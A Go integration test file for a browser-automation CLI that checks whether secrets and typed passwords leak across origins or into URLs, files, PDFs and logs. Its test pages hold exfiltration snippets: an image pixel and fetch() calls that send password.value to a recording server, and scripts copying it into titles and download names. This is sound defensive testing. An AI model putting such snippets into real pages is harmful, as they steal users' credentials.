package integration

import (
	"fmt"
	"math/rand/v2"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"sync"
	"testing"
)

const testSecret = "walnut-harbour-zinc"

// withSecret declares testSecret as PASSWORD for the origin of site.
func (cli *cliRunner) withSecret(site *testSite) *cliRunner {
	return cli.withEnv("PASSWORD="+testSecret).withFlags("--secret", "PASSWORD@"+site.URL)
}

// newRecordingSite returns a site, and a function that returns all that it has received.
func newRecordingSite(t testing.TB) (*testSite, func() string) {
	site := newTestSite(t, nil)
	var mu sync.Mutex
	var received strings.Builder
	site.HandleFunc("/", func(w http.ResponseWriter, r *http.Request) {
		var body string
		if requests := site.requestsTo(r.URL.Path); len(requests) > 0 {
			body = requests[len(requests)-1].body
		}
		mu.Lock()
		defer mu.Unlock()
		fmt.Fprintln(&received, r.Method, r.RequestURI, r.Header, body)
		w.Header().Set("Access-Control-Allow-Origin", "*")
		fmt.Fprint(w, "<title>Other</title><p>Received")
	})
	return site, func() string {
		mu.Lock()
		defer mu.Unlock()
		return received.String()
	}
}

func TestSecretReachesOnlyItsOrigin(t *testing.T) {
	t.Parallel()
	other, getReceived := newRecordingSite(t)
	site := newTestSite(t, pages{"/own": "Signed in", "/": strings.ReplaceAll(`<form>
		<label>Password <input type=password name=password id=password></label>
		<button formaction="OTHER/get">Get</button><button formaction="OTHER/post" formmethod=post>Post</button>
		<button formaction="OTHER/multipart" formmethod=post formenctype="multipart/form-data">Multipart</button>
		<button formaction=/redirect formmethod=post>Redirect</button><button formaction=/own formmethod=post>Own</button></form>
		<button onclick="new Image().src = 'OTHER/pixel?' + btoa('x' + password.value)">Pixel</button>
		<button onclick="fetch('OTHER/blob', {method: 'POST', body: new Blob([password.value])})">Blob</button>
		<button onclick="fetch('OTHER/header', {headers: {'Accept-Language': password.value}})">Header</button>
		<button onclick="fetch('OTHER/control')">Control</button>`, "OTHER", other.URL)})
	site.Handle("/redirect", http.RedirectHandler(other.URL+"/redirected", http.StatusTemporaryRedirect))
	cli := newCLIRunner(t).withSecret(site).withSession("origins")
	cli.mustRun("fill", "Password", "--from-secret", "PASSWORD", "--url", site.URL)
	for _, button := range []string{"Get", "Post", "Multipart", "Redirect"} {
		cli.run("click", button).assertExitCode(3).assertContains("PASSWORD").assertNotContains(testSecret)
	}
	for _, button := range []string{"Pixel", "Blob", "Header"} {
		cli.mustRun("click", button).assertContains("blocked:", "PASSWORD")
	}
	cli.mustRun("click", "Control")
	if received := getReceived(); !strings.HasPrefix(received, "GET /control") || strings.Count(received, "\n") != 1 {
		t.Errorf("the other origin received:\n%s\nexpected only the control request", received)
	}
	cli.mustRun("click", "Own").assertContains("Signed in")
	if body := site.requestsTo("/own")[0].body; body != "password="+testSecret {
		t.Errorf("the secret's origin received %q", body)
	}
}

func TestSandboxedDocumentGetsNoSecret(t *testing.T) {
	t.Parallel()
	const field = `<label>Password <input type=password></label>`
	site := newTestSite(t, pages{"/field": field, "/plain": `<iframe src=/field></iframe>`, "/sandboxed": `<iframe sandbox=allow-scripts src=/field></iframe>`})
	site.HandleFunc("/csp", func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("Content-Security-Policy", "sandbox allow-scripts")
		serveHTML(field)(w, r)
	})
	cli := newCLIRunner(t).withSecret(site).withSession("sandbox")
	cli.mustRun("fill", "Password", "--from-secret", "PASSWORD", "--url", site.URL+"/plain")
	for _, path := range []string{"/sandboxed", "/csp"} {
		cli.run("fill", "Password", "--from-secret", "PASSWORD", "--url", site.URL+path).assertExitCode(3).assertContains("sandboxed")
		cli.mustRun("value", "Password").assertNotContains("secret")
	}
}

// newSearchSite serves a form whose result page shows the query, as text and in a prefilled field.
func newSearchSite(t testing.TB, extraHTML string) *testSite {
	site := newTestSite(t, nil)
	site.HandleFunc("/", func(w http.ResponseWriter, r *http.Request) {
		query := strings.NewReplacer("<", "&lt;", `"`, "&quot;").Replace(r.FormValue("q"))
		serveHTML(`<title>Search `+query+`</title><form><label>Search <input name=q value="`+query+`"></label>
			<label>Notes <textarea name=notes></textarea></label><label>Password <input type=password name=password></label>
			<button>Go</button>`+extraHTML+`</form><p>Results for `+query)(w, r)
	})
	return site
}

func TestSecretInAFieldCannotBeEdited(t *testing.T) {
	t.Parallel()
	site := newSearchSite(t, "")
	cli := newCLIRunner(t).withSecret(site).withSession("editing")
	cli.mustRun("navigate", site.URL)
	for _, c := range []struct{ field, key, expected string }{
		{"Search", "x", "x"}, {"Search", "Backspace", ""}, {"Search", "Control+Delete", ""}, {"Notes", "Enter", ""},
	} {
		cli.mustRun("fill", c.field, "--from-secret", "PASSWORD")
		cli.mustRun("press", "ArrowLeft")
		cli.mustRun("press", c.key)
		if actual := strings.TrimSpace(cli.mustRun("value", c.field).stdout); actual != c.expected {
			t.Errorf("after %s, %s holds %q, expected %q", c.key, c.field, actual, c.expected)
		}
	}
	cli.mustRun("fill", "Search", "--from-secret", "PASSWORD")
	for _, key := range []string{"Control+c", "Control+x", "Shift+Delete", "Control+Insert"} {
		cli.run("press", key).assertExitCode(3)
	}
	cli.run("drag", "Search", "Notes").assertExitCode(3)
	cli.run("drag", "Go", "Search").assertExitCode(3)

	// The server puts the secret into a new field, which glass did not fill.
	cli.mustRun("click", "Go").assertContains("Results for [secret PASSWORD]")
	cli.mustRun("type", "y", "--target", "Search")
	cli.mustRun("value", "Search").assertStdout("y")
}

func TestStrictPresetAsksBeforeASecretGoesIntoAPlainField(t *testing.T) {
	t.Parallel()
	site := newSearchSite(t, "")
	cli := newCLIRunner(t).withPreset("untrusted-mcp").withSecret(site).withSession("plain")
	cli.mustRun("fill", "Password", "--from-secret", "PASSWORD", "--url", site.URL)
	// A card number makes the field sensitive, and does not make it a password field.
	cli.mustRun("fill", "Search", "4242424242424242")
	cli.run("fill", "Search", "--from-secret", "PASSWORD").assertExitCode(4).assertContains("expose_secret")
	cli.mustRun("fill", "Search", "--from-secret", "PASSWORD", "--policy-confirm", "expose_secret")
}

func TestSensitiveValuesAreMaskedInURLs(t *testing.T) {
	t.Parallel()
	site := newTestSite(t, pages{"/done": "Thanks", "/frame": `<form action=/done><input type=password name=pin value=framed-pin-value aria-label=PIN></form>`, "/": `
		<iframe src=/frame></iframe><form action=/done><label>Password <input type=password name=password value=prefilled-value></label>
		<label>Card number <input name=card oninput="this.value = this.value.replace(/(\d{4})(?=\d)/g, '$1 ')"></label>
		<label>CVC <input name=cvc></label><label>City <input name=city></label><button>Pay</button></form>`})
	cli := newCLIRunner(t).withPreset("hardened").withSession("urls")
	cli.mustRun("fill", "Card number", "5555555555554444", "City", "Oslo", "--url", site.URL)
	cli.mustRun("press", "Enter", "--target", "PIN")
	cli.mustRun("type", "739", "--target", "CVC")
	for _, args := range [][]string{{"click", "Pay"}, {"network"}, {"tabs"}, {"sessions", "--json"}} {
		cli.mustRun(args...).assertContains("city=Oslo").assertNotContains("prefilled-value", "framed-pin-value", "5555", "=739")
	}
}

func TestTypedPasswordNeedsApprovalToGoToAnotherOriginInAURL(t *testing.T) {
	t.Parallel()
	other, getReceived := newRecordingSite(t)
	site := newSearchSite(t, `<button formaction="`+other.URL+`">Partner</button>`)
	cli := newCLIRunner(t).withPreset("hardened").withSession("typed")
	cli.mustRun("fill", "Password", "two words & more", "--url", site.URL, "--policy-allow", "cross_origin_data")
	cli.run("click", "Partner").assertExitCode(4).assertContains("expose_secret").assertNotContains("words")
	if received := getReceived(); received != "" {
		t.Errorf("the other origin received %s", received)
	}
	cli.mustRun("click", "Partner", "--policy-confirm", "expose_secret", "--policy-confirm", "cross_origin_data").assertContains("Received")
}

func TestTypedPasswordStaysOutOfRecordsInEveryPreset(t *testing.T) {
	t.Parallel()
	const password = "Typed-Password-71"
	site := newTestSite(t, pages{"/done": `<script>document.title = location.search</script>`, "/": `<form action=/done><label>Password <input type=password name=p></label></form>`})
	for _, presetName := range []string{"dev", "hardened"} {
		cli := newCLIRunner(t).withPreset(presetName).withSession("records")
		cli.mustRun("fill", "Password", password, "--url", site.URL)
		cli.mustRun("press", "Enter")
		cli.mustRun("sessions", "--json").assertContains("/done").assertNotContains(password)
		assertNotStored(t, cli, password)
	}
}

func TestSecretStaysOutOfSavedFiles(t *testing.T) {
	t.Parallel()
	site := newTestSite(t, pages{"/report.txt": "content", "/": `<title>Account</title><a id=link href=/report.txt download>Export</a><p id=echo></p>
		<label>Password <input type=password id=password oninput="document.title = 'Konto ü ' + value; link.download = value + '.txt'"></label>
		<button onclick="echo.textContent = password.value">Show</button>`})
	cli := newCLIRunner(t).withSecret(site).withSession("files")
	cli.mustRun("fill", "Password", "--from-secret", "PASSWORD", "--url", site.URL)
	cli.mustRun("download", "Export")
	cli.mustRun("pdf", "page.pdf")
	var title strings.Builder
	for _, r := range "harbour" {
		fmt.Fprintf(&title, "%04X", r)
	}
	if pdf := cli.readFile("page.pdf"); strings.Contains(pdf, title.String()) || strings.Contains(pdf, "harbour") || !strings.Contains(pdf, "/Title") {
		t.Error("the PDF has the secret in its title, or has no title")
	}
	if names, _ := filepath.Glob(filepath.Join(cli.dir, "*.txt")); len(names) != 1 || strings.Contains(names[0], "harbour") {
		t.Errorf("the downloads are %q, expected one without the secret in its name", names)
	}
	cli.mustRun("click", "Show")
	cli.run("pdf", "shown.pdf").assertExitCode(3)
}

// TestRandomActionsLeakNoSecret runs seeded random actions, and searches every output, file and
// cross-origin request for any six consecutive characters of the secret or of a typed password.
func TestRandomActionsLeakNoSecret(t *testing.T) {
	t.Parallel()
	const typedPassword, stepCount, windowLength = "qzvXkrw7Jmpt4Hd", 80, 6
	other, getReceived := newRecordingSite(t)
	site := newSearchSite(t, strings.ReplaceAll(`<button formaction="OTHER/form" id=partner>Partner</button>
		<a href=/export download onmousedown="download = document.forms[0].password.value + q.value">Export</a>
		<script>var q = document.forms[0].q; oninput = e => document.title = e.target.value; onchange = e => console.log(e.target.value)</script>`, "OTHER", other.URL))
	cli := newCLIRunner(t).withPreset("hardened").withSecret(site).withSession("random").
		withFlags("--policy-allow", "read_form_values", "--policy-allow", "download", "--policy-allow", "screenshot", "--timeout", "2s")
	random := rand.New(rand.NewPCG(14, 14))
	choose := func(choices ...string) string { return choices[random.IntN(len(choices))] }
	var outputs strings.Builder
	for step := range stepCount {
		field := choose("Search", "Notes", "Password")
		actions := [][]string{
			{"fill", field, "--from-secret", "PASSWORD", "--policy-confirm", "expose_secret"},
			{"fill", "Password", typedPassword}, {"type", typedPassword, "--target", "Password"},
			{"type", choose("0", " ", "%"), "--target", choose("Search", "Notes")},
			{"press", choose("Home", "ArrowRight", "Shift+ArrowLeft", "Backspace", "Enter", "Control+c", "Control+v", "Control+z"), "--target", choose("Search", "Notes")},
			{"click", choose("Go", "Partner")}, {"drag", field, "Notes"}, {"value", field}, {"navigate", site.URL},
			{"download", "Export", "--policy-confirm", "download"}, {"pdf", fmt.Sprint(step, ".pdf")},
			{choose("observe", "text", "html", "console", "network", "tabs", "sessions", "approvals", "export"), choose("--json=true", "--json=false")},
		}
		args := actions[random.IntN(len(actions))]
		if step == 0 || args[0] == "click" && random.IntN(2) == 0 {
			cli.run("navigate", site.URL)
		}
		result := cli.run(args...)
		fmt.Fprintf(&outputs, "step %d, %s: %s%s\n", step, args[0], result.stdout, result.stderr)
	}
	fmt.Fprintln(&outputs, cli.mustRun("audit", "--json").stdout)
	entries, _ := os.ReadDir(cli.dir)
	for _, entry := range entries {
		fmt.Fprintln(&outputs, entry.Name(), cli.readFile(entry.Name()))
	}
	for _, value := range []string{testSecret, typedPassword} {
		for start := 0; start+windowLength <= len(value); start++ {
			window := value[start : start+windowLength]
			for line := range strings.Lines(outputs.String() + getReceived()) {
				if strings.Contains(line, window) {
					t.Fatalf("%q is in: %.300s", window, line)
				}
			}
		}
	}
	if !strings.Contains(outputs.String(), "[secret PASSWORD]") || len(entries) == 0 {
		t.Error("no step echoed the secret or saved a file, so the test checked nothing")
	}
}
